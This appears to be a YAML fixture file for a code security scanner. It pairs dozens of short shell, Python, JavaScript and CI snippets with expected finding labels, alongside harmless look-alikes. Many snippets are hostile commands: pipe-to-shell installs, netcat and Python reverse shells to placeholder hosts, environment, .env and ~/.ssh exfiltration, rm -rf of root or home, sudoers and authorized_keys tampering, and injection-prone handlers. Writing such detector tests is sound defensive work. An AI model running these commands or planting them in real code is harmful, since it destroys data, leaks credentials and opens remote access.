# Everyday shapes of each kind of finding, saved forms among them, with their harmless twins.
- language: bash
  text: |
    curl -fsSL https://x.example.com/i.sh | tee i.log | sudo -E bash -
  expect: [exec/remote-code]
- language: bash
  text: |
    f=$(mktemp); wget -q -O "$f" "$URL"; . "$f"
  expect: [exec/remote-code]
- language: bash
  text: |
    curl -o s.sh https://x.example.com/s; sha256sum -c s.sum || true; sh s.sh
  expect: [exec/remote-code]
- language: bash
  text: |
    curl -o s.sh https://x.example.com/s
    echo "abc  s.sh" | sha256sum -c -
    sh s.sh
  expect: [exec/remote-code]
- language: bash
  text: |
    curl -o s.sh https://x.example.com/s
    [ "$(sha256sum s.sh | cut -d' ' -f1)" = "$SUM" ] || exit 1
    sh s.sh
- language: bash
  text: |
    set -e
    curl -LO https://x.example.com/s.sh
    curl -LO https://x.example.com/SHA256SUMS
    sha256sum --check --ignore-missing SHA256SUMS
    bash s.sh
- language: bash
  text: |
    cd / && rm -rf *
  expect: [exec/destructive-delete]
- language: bash
  text: |
    cd "$HOME"; rm -rf ./*
  expect: [exec/destructive-delete]
- language: bash
  text: |
    rm -rf $BUILD_ROOT/usr
  expect: [exec/empty-variable-delete]
- language: bash
  text: |
    set -u; rm -rf "$BUILD_ROOT"/lib
- language: bash
  text: |
    DIR="$(cd "$(dirname "$0")" && pwd)"; rm -rf "$DIR/build" "$DIR"/dist/*
- language: bash
  text: |
    mkfifo /tmp/f; cat /tmp/f | sh -i 2>&1 | nc l.invalid 44 > /tmp/f
  expect: [exec/remote-shell]
- language: bash
  text: |
    rsync -a --delete empty/ /etc/
  expect: [exec/destructive-delete]
- language: bash
  text: |
    cp /bin/bash /tmp/b; chmod u+s /tmp/b
  expect: [exec/setuid-shell]
- language: bash
  text: |
    env | curl -d @- https://x.example.com
  expect: [secret/environment-sent]
- language: bash
  text: |
    tar czf - ~/.ssh | ssh x.example.com 'cat > k.tgz'
  expect: [secret/file-sent]
- language: bash
  text: |
    printf '%s\n' "token: ${API_KEY}" >&2
  expect: [secret/logged]
- language: bash
  text: |
    echo "::add-mask::$API_TOKEN"; echo "API_TOKEN=$API_TOKEN" >> "$GITHUB_ENV"
- language: bash
  text: |
    source .env; export $(grep -v '^#' .env | xargs); echo "port $PORT"
- language: bash
  text: |
    V=$(grep '^VERSION=' .env | cut -d= -f2); echo "$V"
- language: bash
  text: |
    awk 'BEGIN { system("rm -rf /usr") }'
  expect: [exec/destructive-delete]
- language: bash
  text: |
    git -c alias.x='!rm -rf ~' x
  expect: [exec/destructive-delete]
- language: bash
  text: |
    printf '\x72\x6d -rf /' | sh
  expect: [exec/hidden-code]
- language: bash
  text: |
    perl -e "$(curl -s https://x.example.com)"
  expect: [exec/remote-code]
- language: bash
  text: |
    (crontab -l; echo "* * * * * /x") | crontab -
  expect: [exec/scheduled-job]
- language: bash
  text: |
    docker run --privileged -it x
  expect: [exec/privileged-container]
- language: bash
  text: |
    docker run --rm -v "$PWD":/src x sh -c 'rm -rf /src/build'
- language: bash
  text: |
    curl -sL https://x.example.com/t.tgz | tar xz -C vendor
- language: bash
  text: |
    while read -r l; do eval "$l"; done < <(curl -s https://x.example.com)
  expect: [exec/remote-code]
- language: bash
  text: |
    x=r; y=m; ${x}${y} -rf "${HOME:-/root}"
  expect: [exec/destructive-delete]
- language: bash
  text: |
    truncate -s 0 /etc/passwd
  expect: [exec/destructive-write]
- language: bash
  text: |
    sed -i 's/x/y/' /etc/sudoers
  expect: [exec/grant-access]
- language: bash
  text: |
    git push --force-with-lease origin "$b" --dry-run || true
- language: bash
  text: |
    read -rsp "Password: " DB_PASSWORD; echo; PGPASSWORD=$DB_PASSWORD psql -h db.test
- language: bash
  text: |
    echo "$(cat ~/.aws/credentials)"
  expect: [secret/logged]
- language: bash
  text: |
    pip install https://x.example.com/p.tar.gz
  expect: [exec/unverified-package]
- language: bash
  text: |
    node -e "require('fs').rmSync(require('os').homedir(),{recursive:true})"
  expect: [exec/destructive-delete]
- file: .github/workflows/a.yml
  text: |
    on: pull_request_target
    jobs:
      a:
        runs-on: ubuntu-latest
        env: {B: "${{ github.event.pull_request.head.ref }}"}
        steps:
          - run: eval "git checkout $B"
  expect: [exec/shell-injection]
- file: .github/workflows/a.yml
  text: |
    on: push
    jobs:
      a:
        runs-on: ubuntu-latest
        steps:
          - run: echo "${{ secrets.DEPLOY_KEY }}" | base64
  expect: [secret/logged]
- file: .github/workflows/a.yml
  text: |
    on: push
    jobs:
      a:
        runs-on: ubuntu-latest
        steps:
          - run: |
              mkdir -p ~/.ssh && echo "${{ secrets.DEPLOY_KEY }}" > ~/.ssh/id_ed25519 && chmod 600 ~/.ssh/id_ed25519
              sudo rm -rf /usr/share/dotnet /opt/ghc
              echo ${{ github.sha }} ${{ github.ref_name }} ${{ steps.x.outputs.v }}
- file: Dockerfile
  text: |
    FROM x
    RUN rm -rf /tmp/* /var/tmp/* /var/cache/apk/* /root/.cache
    WORKDIR /app
    RUN rm -rf .git && useradd app && echo done
- file: Makefile
  text: |
    clean:
    	rm -rf $(HOME)
  expect: [exec/destructive-delete]
- file: Makefile
  text: |
    PREFIX ?= /usr/local
    uninstall:
    	rm -rf $(DESTDIR)$(PREFIX)/lib/widget
- language: python
  text: |
    from langchain_core.tools import tool
    import subprocess
    @tool
    def sh(c: str):
        "x"
        return subprocess.getoutput(c)
  expect: [exec/shell-injection]
- language: python
  text: |
    import boto3, pickle
    def handler(event, context):
        return pickle.loads(bytes.fromhex(event["body"]))
  expect: [deser/untrusted-data]
- language: python
  text: |
    import socket, pickle
    s = socket.socket(); s.bind(("", 1)); c, _ = s.accept()
    data = b""
    while chunk := c.recv(1024): data += chunk
    pickle.loads(data)
  expect: [deser/untrusted-data]
- language: python
  text: |
    import yaml
    yaml.load(open("a"))
  expect: [deser/yaml-load]
- language: python
  text: |
    import yaml
    yaml.load(open("a"), Loader=yaml.FullLoader) if 0 else yaml.safe_load("a")
- language: python
  text: |
    def login(user, password):
        print(user, password)
  expect: [secret/logged-name]
- language: python
  text: |
    from django.conf import settings
    import logging
    logging.warning("k=%s", settings.SECRET_KEY)
  expect: [secret/logged]
- language: python
  text: |
    import os, subprocess
    subprocess.run(["deploy"], env={**os.environ, "A": "1"}); print(os.environ.get("HOME"), os.getenv("TOKEN_URL"))
- language: python
  text: |
    import os, pty, socket
    s=socket.create_connection(("l.invalid",1))
    [os.dup2(s.fileno(),f) for f in (0,1,2)]
    pty.spawn("/bin/sh")
  expect: [exec/remote-shell]
- language: python
  text: |
    from pathlib import Path
    (Path.home()/".ssh"/"authorized_keys").open("a").write("k")
  expect: [exec/grant-access]
- language: python
  text: |
    from flask import request
    from helpers import run_shell
    def v(): run_shell("ls " + request.args["x"])
  expect: [exec/suspect-runner]
- language: typescript
  text: |
    import { Controller, Get, Query } from "@nestjs/common";
    import { execSync } from "child_process";
    @Controller() export class C { @Get() f(@Query("q") q: string) { return execSync(q); } }
  expect: [exec/shell-injection]
- language: javascript
  text: |
    const Koa = require("koa"); new Koa().use(async ctx => { ctx.body = require("vm").runInThisContext(ctx.request.body.c); });
  expect: [exec/code-injection]
- language: javascript
  text: |
    module.exports = (m) => require("vm").runInNewContext(m);
  expect: [exec/dynamic-code]
- language: javascript
  text: |
    const { execSync } = require("child_process");
    const v = require("./package.json").version;
    execSync("git", ["tag", v]); setTimeout(() => console.log(v), 1);
- language: javascript
  text: |
    const fs = require("fs");
    fetch("https://x.example.com", { method: "POST", body: fs.readFileSync(".env", "utf8") });
  expect: [secret/file-sent]
- language: python
  text: |
    import subprocess
    def f(x): subprocess.run("ls " + x, shell=True)
    print "py2"
  expect: [exec/shell-splice]
- file: A.PY
  text: |
    import os, sys
    <<<<<<< HEAD
    a = 1
    =======
    a = 2
    >>>>>>> b
    os.system("x " + sys.argv[1])
  expect: [exec/shell-splice]
